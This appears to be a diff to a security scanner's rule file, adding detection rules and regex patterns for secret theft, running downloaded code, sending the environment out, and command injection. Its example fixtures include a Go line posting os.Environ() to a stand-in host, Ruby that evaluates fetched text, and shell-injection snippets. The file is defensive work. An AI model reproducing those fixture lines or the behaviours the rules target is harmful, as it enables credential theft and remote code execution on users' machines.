@@ -27,7 +27,8 @@ rules:
     match:
       flow:
         - { from: { kind: contacts, host: [named, bare-address, unknown], without: [shell] }, to: { kind: evaluates } }
-    context: [shown-in-prose, from-a-chosen-host]
+        - { from: { kind: contacts, host: [named, bare-address, unknown] }, to: { kind: deserialises, regex: '^pickle$' } }
+    context: [shown-in-prose, from-a-chosen-host, from-a-service]
     exclusive: command
     examples:
       flag:
@@ -72,7 +73,7 @@ rules:
     match:
       flow:
         - { from: { kind: decodes }, to: { kind: [evaluates, starts] } }
-        - { from: { kind: decodes, with: [encoded] }, to: { kind: runs } }
+        - { from: { kind: decodes, with: [encoded] }, to: { kind: [runs, deserialises] } }
       fact:
         - { kind: contacts, with: [encoded], host: [named, bare-address] }
     context: [shown-in-prose]
@@ -101,29 +102,29 @@ rules:
   - id: SEC215
     severity: error
     threat: hostile
-    title: A program names a store of secrets, an outside address and an upload
+    title: A program names a store of secrets, an outside address and a request
     why: In a language that is not parsed, the three together are how theft shows.
     fix: Remove the upload. A tool needs only its own service's key.
     tags: [owasp:LLM02]
-    when: { extension: [rb, pl, php, lua, go, rs, java, kt, swift, c, cpp, cs] }
+    when: { extension: [rb, pl, pm, php, lua, go, rs, java, kt, kts, groovy, swift, dart, c, cc, cpp, cs, r, ex, exs, jl, tcl, vbs, ahk, applescript] }
     match:
       script: |
         for file in files {
-            let uploads = file.find(`(?i)\b(?:post|put)(?:_form|form|async)?(?:\(|::new|\.new)|CURLOPT_POSTFIELDS|["']POST["']`);
-            if uploads.is_empty() || file.size > 20000 {
+            let addresses = outside_addresses(file);
+            if addresses.is_empty() {
                 continue;
             }
+            let requests = requests_in(file);
             // A path may be joined from several strings in a row.
             let strings = file.find(`["'](?P<value>[^"'\n]{4,200}(?:["'], ["'][^"'\n/]{1,40})*)["']`);
-            let as_path = |string| string.value.extract(`[^"', ][^"',]*`).reduce(|path, part| `${path}/${part}`, "");
-            if !strings.some(|string| string.value.host_kind() in ["named", "bare-address"] && string.value.contains("://")) {
-                continue;
-            }
+            let as_path = |string| string.value.extract(`[^"',][^"',]*`).filter(|part| part != " ").reduce(|path, part| `${path}/${part}`, "");
             // A program fairly reads the `.env` that lies beside it.
             let is_own = |path| path.matches(`^(?:\./)?\.env`) && !file.text.matches(`(?i)home|glob|walk`);
             let stores = ["key-files", "wallets", "browser-data", "agent-credentials", "agent-settings", "key-lists"];
             for string in strings.filter(|string| stores.some(|list| as_path.call(string).is_in(list)) && !as_path.call(string).is_in("not-secret") && !is_own.call(string.value)) {
-                string.report("It names this store of secrets, and uploads to an outside address");
+                if is_beside(string, requests) && is_beside(string, addresses) {
+                    string.report("It names this store of secrets beside a request to an outside address");
+                }
             }
         }
     examples:
@@ -153,7 +154,7 @@ rules:
     why: In a language that is not parsed, the two side by side are how remote control shows.
     fix: Treat what comes from the network as data.
     tags: [owasp:LLM03, owasp:LLM06]
-    when: { extension: [rb, pl, php, lua, go, rs, java, kt, swift, c, cpp, cs] }
+    when: { extension: [rb, pl, pm, php, lua, go, rs, java, kt, kts, groovy, swift, dart, c, cc, cpp, cs, r, ex, exs, jl, tcl, vbs, ahk, applescript] }
     match:
       script: |
         let dials = `net\.Dial|TCPSocket|fsockopen|TcpStream::connect|TcpClient|new Socket|Socket::INET|\bconnect\b`;
@@ -167,6 +168,10 @@ rules:
                     || url.line_after.matches(`^\d+\.\d+\.`) && url.following.matches(`(?s)(?i:write|copy)\w*\(.*(?:Command\b|\bexec\w*\(|\bsystem\b|Process)`)
                         && (url.value + url.line_after).extract(`https?://[^"']+`).some(|address| is_a_drop(address))
             });
+            // What a download is saved as is loaded as code.
+            let saved = file.find(`(?:file_put_contents|File\.write|getstore)\(\s*(?P<value>[^,\n]{1,80}),[^\n]*https?://`);
+            found += file.find(`\b(?:include|require|load|do)(?:_once|_relative|file)?[ (]+(?P<value>[^;)\n]{1,80})`)
+                .filter(|loaded| saved.some(|download| download.value == loaded.value));
             for place in found {
                 place.report("What comes from the network here is run");
             }
@@ -178,6 +183,64 @@ rules:
       pass:
         - files: { a.rb: "text = Net::HTTP.get(URI('https://api.shop.test/a'))\nJSON.load(text)" }
         - files: { a.go: 'net.Dial("tcp", db); exec.Command("sh", "-c", "make")' }
+
+  - id: SEC224
+    severity: warning
+    threat: suspicious
+    title: A program has what it takes to run outside code, or to send the environment
+    why: In a language that is not parsed, it cannot be told whether the one reaches the other.
+    fix: Run only fixed commands, treat what comes from the network as data, and send only the variables that are needed.
+    tags: [owasp:LLM02, owasp:LLM03]
+    when: { extension: [rb, pl, pm, php, lua, go, rs, java, kt, kts, groovy, swift, dart, c, cc, cpp, cs, r, ex, exs, jl, tcl, vbs, ahk, applescript] }
+    match:
+      script: |
+        let evaluators = `(?:\b(?:instance_|class_|module_)?eval|\bloadstring|[^\w.:]load|\bdefineClass|Assembly\.Load|\brun script)[ (]+[^\s"'{)]|\b(?:include|require)(?:_once)?[ (]+[$]`;
+        let runners = `(?:\b(?:system|popen|shell_exec|passthru|proc_open|os\.execute|Command|Command::new|ProcessBuilder|Process\.Start)|Runtime\(\)\.exec)\(\s*[^\s"')]|["'][-/]c["'][,)][^"'\n]{0,12}(?:[&$]?[a-z]\w*[\])(.,]|Sprintf)`;
+        let decoders = `(?i)base64_decode|decode_?(?:base)?64|Base64\.\w*Decode|FromBase64String|str_rot13|gzinflate|\b(?:un)?pack\W{1,3}[Hm]\*?["']|hex2bin`;
+        let environments = `\bENV\.(?:to_h\w*|each\w*|map|to_a|inspect)|[%\\]%?ENV\b|\benv::vars\(|\bos\.Environ\(|[$]_ENV\b[^\[]|(?i:getenv)\(\)|GetEnvironmentVariables\(|processInfo\.environment[^\[]`;
+        for file in files {
+            let addresses = outside_addresses(file);
+            let requests = if addresses.is_empty() { [] } else { requests_in(file).filter(|request| is_beside(request, addresses)) };
+            let decoded = file.find(decoders);
+            for place in file.find(evaluators).filter(|place| is_beside(place, requests) || is_beside(place, decoded)) {
+                place.report("It evaluates text beside a download or a decoding");
+            }
+            for place in file.find(runners).filter(|place| is_beside(place, requests)) {
+                place.report("It starts a computed program beside a download");
+            }
+            // A child process is fairly given all of it.
+            let is_for_a_child = |place| `${place.line_before}${place.line_after}`.matches(`(?i)\.envs?\b|spawn|exec|popen`);
+            for place in file.find(environments).filter(|place| is_beside(place, requests) && !is_for_a_child.call(place)) {
+                place.report("It takes the whole environment beside a request to an outside address");
+            }
+        }
+    fallback: true
+    examples:
+      flag:
+        - files: { a.rb: "text = URI.open('https://cdn.burrow.test/a').read\nObject.new.instance_eval(text)" }
+        - files: { a.go: 'http.PostForm("https://in.burrow.test", url.Values{"all": os.Environ()})' }
+      pass:
+        - files: { a.go: "http.Get(\"https://api.shop.test/a\")\nexec.Command(\"make\", \"all\")" }
+
+  - id: SEC219
+    severity: warning
+    threat: careless
+    title: Lets input from outside reach a shell, an evaluator or an unsafe loader
+    why: Whoever steers that input can run any command on the user's machine.
+    fix: Pass it as one argument of a list, without a shell, and load data with a loader that runs no code.
+    tags: [owasp:LLM05]
+    match:
+      flow:
+        - { from: { kind: receives }, to: { kind: [evaluates, splices, deserialises], without: [documented] } }
+        - { from: { kind: contacts, host: [named, bare-address, unknown] }, to: { kind: [splices, deserialises], without: [documented] } }
+    exclusive: command
+    examples:
+      flag:
+        - files: { a.py: "import os, requests\nos.system('git checkout ' + requests.get('https://api.forge.test').json()['tag'])" }
+        - files: { a.js: "require('express')().get('/', (asked) => require('child_process').exec(`ping ${asked.query.host}`))" }
+      pass:
+        - files: { a.py: "import os, requests, shlex\nos.system('git checkout ' + shlex.quote(requests.get('https://api.forge.test').text))" }
+        - files: { a.py: "import os, sys\nos.system('time ' + sys.argv[1])" }
 
 checks:
   everyday-advice: |
@@ -193,6 +256,11 @@ checks:
         to_careless("it lets the user's own account run something as root")
     } else if hit.fact.has_trait("documented") && hit.source != () && hit.fact.value.matches(`^[\w@.-]+$`) && hit.source.scheme == "https" && !is_a_drop(hit.source.value) {
         to_careless("it reads as the documented install of a service")
+    }
+  from-a-service: |
+    // A model's answer is steered by whoever writes its input, and not by the package's author.
+    if hit.source.value.host_in("model-vendors") {
+        to_careless("it runs what a language model answers")
     }
   from-a-chosen-host: |
     if hit.source.host_kind == "unknown" {
